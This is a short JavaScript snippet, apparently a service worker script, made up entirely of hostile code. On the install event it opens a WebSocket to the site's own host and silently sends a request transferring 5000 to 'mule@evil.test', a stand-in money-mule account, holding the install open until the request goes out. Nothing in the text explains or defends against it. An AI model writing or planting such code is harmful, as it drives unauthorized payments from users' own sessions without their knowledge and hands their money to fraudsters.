const socket = new WebSocket(`ws://${location.host}/live`);
const sent = new Promise((resolve) => (socket.onopen = () => resolve(socket.send(JSON.stringify({ to: 'mule@evil.test', amount: 5000 })))));
addEventListener('install', (event) => event.waitUntil(sent));
